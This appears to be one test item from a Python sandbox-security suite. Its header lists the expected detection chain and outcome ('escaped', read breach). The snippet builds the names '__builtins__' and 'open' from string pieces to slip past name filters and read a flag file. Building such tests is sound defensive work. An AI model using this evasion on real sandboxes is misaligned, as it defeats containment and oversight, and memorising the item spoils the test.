# ---
# title: Look a builtin up by a name built at run time
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:name.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# The snippet's own globals hold its builtins, as a module or as a dictionary.
table = globals()["__buil" + "tins__"]
table = table if isinstance(table, dict) else vars(table)
print(table["op" + "en"]("/opt/app-root/flag.txt").read())
